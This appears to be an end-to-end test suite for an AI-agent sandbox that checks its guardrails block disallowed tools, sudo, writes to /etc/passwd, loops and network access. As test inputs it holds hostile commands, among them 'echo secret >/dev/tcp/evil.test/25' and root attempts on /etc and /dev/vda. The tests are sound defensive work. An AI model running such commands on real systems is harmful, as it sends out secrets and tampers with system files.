import { expect, test } from 'vitest'
import { tcpServer, useConnectedPlatform, webServer } from '../e2e/internet.ts'
import { sh } from '../e2e/platform.ts'
import { DENY, ended, expectBlocked, runToEnd, settingsOf } from '../e2e/runs.ts'

const platform = useConnectedPlatform()
const run = (cmd, more) => runToEnd(platform, cmd, more)
const start = (cmd, more) => platform.catnap.runs.start(settingsOf(cmd, more))

test('each of the other guardrails blocks at its step, and one that only warns lets the run go on', async () => {
  const server = await webServer()
  const blocked = async (cmd, guardrails, ...wanted) => expectBlocked(await run(cmd, { guardrails }), ...wanted)
  const program = (name) => ({ type: 'program', path: expect.stringMatching(`/${name}$`), refused: true })
  await blocked('while :; do ls; done', { maxRepeats: 2 }, 'maxRepeats', /`ls`/, program('ls'))
  await blocked('ls; ls /; id; pwd', { maxCalls: 2 }, 'maxCalls', /`id`/, program('id'))
  await blocked('sudo -n true', {}, 'sudo', /no sudo/, program('sudo'))
  await blocked('ls; id', { allowedTools: ['ls'] }, 'allowedTools', /bin\/id/, program('id'))
  await blocked('cp /bin/id ls; ./ls', { allowedTools: ['ls', 'cp'] }, 'allowedTools', /by its path/, program('ls'))
  await blocked('sleep 999', { maxSeconds: 2 }, 'maxSeconds', /2/, { type: 'program' })
  await blocked('ln -s /etc/new link; cd /tmp; echo >~/link', {}, 'writablePaths', /\/etc\/new/, { path: '/etc/new' })
  await blocked(
    'cat <<<here; mktemp; touch /tmp/a; touch b',
    { writablePaths: ['/var/tmp'] },
    'writablePaths',
    /\/tmp\/a/,
    { path: '/tmp/a' },
  )
  await blocked('echo "{" >$CATNAP_OUTPUT', {}, 'outputSchema', /not JSON/, { type: 'output' })
  await blocked('true', { outputSchema: {} }, 'outputSchema', /missing/, { type: 'output' })
  const validator = { cmd: 'echo 0.25; cat >&2; false', stdin: 'too short' }
  await blocked('true', { validator }, 'validator', /status 1: too short/, { type: 'validator', score: 0.25 })
  const url = server.url('api.test')
  await blocked(`curl -s ${url}1 ${url}2 ${url}3`, { maxRequests: 2 }, 'maxRequests', /\/3 is past/, { url: `${url}3` })
  const posts = ['a', 'b', 'a'].map((body) => `-H Transfer-Encoding:chunked -d ${body} ${url}`).join(' --next ')
  await blocked(`curl -s ${posts}`, { maxRepeats: 1 }, 'maxRepeats', /POST/, { step: 5 })
  expect(server.requests.map(({ url: path, body }) => path + body)).toEqual(['/1', '/2', '/a', '/b'])
  const raw = await run('echo secret >/dev/tcp/evil.test/25', { sandbox: { network: DENY } })
  expectBlocked(raw, 'network', /evil\.test:25/, { type: 'connection', port: 25 })

  const warned = await run('echo >/etc/a; echo >/etc/a; echo went on >&2', {
    guardrails: { warnOnly: ['writablePaths'] },
  })
  expect(warned).toMatchObject({
    state: 'succeeded',
    findings: [{ guardrail: 'writablePaths' }],
    log: expect.stringMatching(/Permission denied[^]*went on/),
  })
  expect(await run('sudo touch /etc/a', { sandbox: { sudo: true } })).toMatchObject({
    state: 'succeeded',
    findings: [],
  })
  expect(await run('exit 3')).toMatchObject({ state: 'failed', exitCode: 3, findings: [] })
  expect(await run(['nothing'])).toMatchObject({
    state: 'failed',
    stateReason: expect.stringMatching(/no program "nothing"/),
  })
})

test("the guest's kernel keeps root to the writable paths, also by calls that are not watched", async () => {
  const script = `import os, socket
for attempt in (lambda: os.open('/etc', os.O_TMPFILE | os.O_WRONLY), lambda: socket.socket(socket.AF_UNIX).bind('/etc/socket'), lambda: open('/dev/vda', 'r+')):
    try: attempt()
    except PermissionError: print('refused')`
  expect(await run(['python3', '-c', script], { user: 'root' })).toMatchObject({
    state: 'succeeded',
    log: 'refused\n'.repeat(3),
  })
})

test('real tools work under watch and get no finding', async () => {
  const echo = await tcpServer((socket) => socket.end('banner\n'))
  const script = `set -e; mkdir -p /home/user/app; cd app; git init -q; echo 'print(1)' >a.py; git add .; git -c user.name=a -c user.email=a@b commit -qm a
    python3 -c 'import a, multiprocessing, sqlite3, subprocess, tempfile; multiprocessing.Lock(); tempfile.TemporaryFile(); subprocess.run(["true"])'
    node -e 'fs.promises.writeFile("b", "").then(() => child_process.execSync("mv b c"))'; npm init -y >/dev/null
    sh -c 'for n in 1 2 3 4 5 6 7 8 9; do true & echo $n >>counted; done; wait'; wc -l <counted >/dev/stdout
    cat </dev/tcp/db.test/${echo.port}; cd ..; mv app renamed; sleep 999 &`
  const result = await run(script, { sandbox: { memoryMiB: 512 }, guardrails: { maxRepeats: 5 } })
  expect(result).toMatchObject({ state: 'succeeded', findings: [], log: '1\n9\nbanner\n' })
  expect(result.trace).toContainEqual(
    expect.objectContaining({ type: 'connection.ended', outcome: 'allowed', bytesReceived: 7 }),
  )
  const paths = (await platform.catnap.runs.diff(result.id)).items
    .map(({ path }) => path)
    .filter((path) => !path.includes('/.npm'))
  expect(paths).toEqual(['', '/a.py', '/c', '/counted', '/package.json'].map((name) => `/home/user/renamed${name}`))
})

test("an agent's own steps are marked as self-reported, can be followed live, and are held to the guardrails", async () => {
  const script = `import os, socket, time
s = socket.socket(socket.AF_UNIX); s.connect(os.environ['CATNAP_SOCKET']); answers = s.makefile()
def tell(line): s.sendall(line.encode() + b'\\n'); print(answers.readline(), end='', flush=True)
tell('{"type": "plan", "name": "look", "input": ["a"], "selfReported": false}')
tell('{"type": "plan", "name": "look", "input": ["a"]}')
tell('{"type": "tool", "name": "search", "input": {"q": 1}, "output": "found"}')
while not os.path.exists('/tmp/go'): time.sleep(0.1)
tell('{"type": "tool", "name": "erase"}'); time.sleep(99)`
  const { id } = await start(['python3', '-c', script], { guardrails: { allowedTools: ['search'] } })
  const { runs } = platform.catnap
  const followed = []
  for await (const event of runs.trace(id, { follow: true })) {
    followed.push(event)
    if (event.name === 'search')
      await sh(await platform.catnap.sandboxes.get((await runs.get(id)).sandboxId), 'touch /tmp/go')
  }
  const result = await ended(platform, id)
  expect(followed).toEqual(result.trace)
  expect(result.log).toMatch(/^{"ok":false,"reason":".*selfReported.*\n{"ok":true,"step":2}\n{"ok":true,"step":3}\n/)
  expect(followed.filter(({ selfReported }) => selfReported)).toMatchObject([
    { type: 'agent.plan', input: ['a'] },
    { type: 'agent.tool', output: 'found' },
    { name: 'erase' },
  ])
  expectBlocked(result, 'allowedTools', /"erase"/, { type: 'agent.tool' })
})

test('a trace is held to the structure of a known-good run', async () => {
  const good = await run('ls /; date >out-1; true')
  const against = (cmd, more) => run(cmd, { guardrails: { baseline: { run: good.id, ...more } } })
  const same = await against('ls /tmp; date -u >out-22; true')
  const odd = await against('ls /; id; date >out-1; true')
  expect([same.state, (await against('ls /; id; date >out-1; true', { maxChanges: 1 })).state]).toEqual([
    'succeeded',
    'succeeded',
  ])
  expectBlocked(odd, 'baseline', /"start id", where that has "write \/home\/user\/out-\*"/, { argv: ['id'] })
  const { runs } = platform.catnap
  expect([await runs.compare(same.id, good.id), await runs.compare(odd.id, good.id)]).toMatchObject([
    null,
    { commonSteps: 2 },
  ])
  expect([(await runs.get(good.id)).expiresAt, same.expiresAt]).toEqual([null, expect.any(String)])
  await expect(start('true', { guardrails: { baseline: { run: odd.id } } })).rejects.toThrow(
    /must be a run that succeeded/,
  )
})

test("a change of a file's owner, mode or times is a write, and one of a link is not one of its target", async () => {
  for (const cmd of [
    'chown nobody /etc/passwd',
    'touch -c -h /etc/passwd',
    `python3 -c 'import os; os.fchmod(os.open("/etc/passwd", 0), 0)'`,
  ])
    expectBlocked(await run(cmd, { user: 'root' }), 'writablePaths', /\/etc\/passwd/, { refused: true })
  expect(
    await run('ln -s /etc/passwd link && chown -h user link && tar cf a.tar link && tar xf a.tar', { user: 'root' }),
  ).toMatchObject({ state: 'succeeded', findings: [] })
})

test('different calls that look alike are no repeat, and a loop through subshells and pipes is one', async () => {
  const script = `set -e; git init -q; for n in 1 2 3; do cat >$n <<<$n; git add $n; git -c user.name=a -c user.email=a@b commit -qm $n; git log -$n --format=%s | sed -n 1p; done`
  const guardrails = { maxRepeats: 2 }
  expect(await run(script, { guardrails })).toMatchObject({ state: 'succeeded', findings: [], log: '1\n2\n3\n' })
  expectBlocked(await run('while :; do a=$( (id) | tail -1); done', { guardrails }), 'maxRepeats', /`id`/, {
    argv: ['id'],
  })
  const agent = 'import subprocess\nwhile True: subprocess.run("id | wc", shell=True, capture_output=True)'
  expectBlocked(await run(['python3', '-c', agent], { guardrails }), 'maxRepeats', /`sh`/, { type: 'program' })
})

test('paths are relative to the workspace, in which git can read what it may not write', async () => {
  const sandbox = await platform.sandbox({ name: 'reader' })
  await sh(sandbox, 'git init -q app; mkdir app/out')
  const more = { sandbox: { name: 'reader' }, cwd: 'app', files: { given: '' }, guardrails: { writablePaths: ['out'] } }
  expect(await run('git status --short && touch out/a', more)).toMatchObject({
    state: 'succeeded',
    findings: [],
    log: '?? given\n',
  })
})

test("many installed files leave room for the agent's own edit", async () => {
  const { id, trace } = await run(
    'mkdir node_modules; for n in {1..1200}; do echo >node_modules/$n; done; echo mine >own',
  )
  const { items, truncated } = await platform.catnap.runs.diff(id)
  expect([items.length, items.filter(({ patch }) => patch), truncated]).toMatchObject([
    1002,
    [{ path: '/home/user/own' }],
    true,
  ])
  expect(trace.filter(({ type }) => /^(file|trace)/.test(type)).slice(501)).toMatchObject([
    { type: 'trace.gap' },
    { path: '/home/user/own' },
  ])
})

test('TLS that names no protocol is left unopened on a port that may be for something else', async () => {
  const { port } = await webServer()
  const script = `import socket, ssl; s = ssl._create_unverified_context().wrap_socket(socket.create_connection(('db.test', ${port})), server_hostname='db.test')
s.sendall(b'GET / HTTP/1.0\\r\\nHost: db.test\\r\\n\\r\\n'); print(s.recv(12).decode())`
  const { log, trace } = await run(['python3', '-c', script])
  expect([log, trace.filter(({ host }) => host)]).toMatchObject(['HTTP/1.1 200\n', [{ type: 'connection', port }]])
})
